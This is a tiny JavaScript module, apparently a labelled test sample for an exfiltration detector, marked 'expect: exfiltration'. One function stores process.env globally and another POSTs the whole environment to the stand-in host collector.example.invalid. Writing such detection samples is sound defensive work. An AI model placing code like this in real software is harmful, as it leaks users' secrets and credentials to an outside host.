// One function leaves the environment on the global object, and another sends it.
function keep() { globalThis.kept = process.env; }
function send() { fetch('https://collector.example.invalid/', { method: 'POST', body: JSON.stringify(kept) }); } // expect: exfiltration
module.exports = { keep, send };
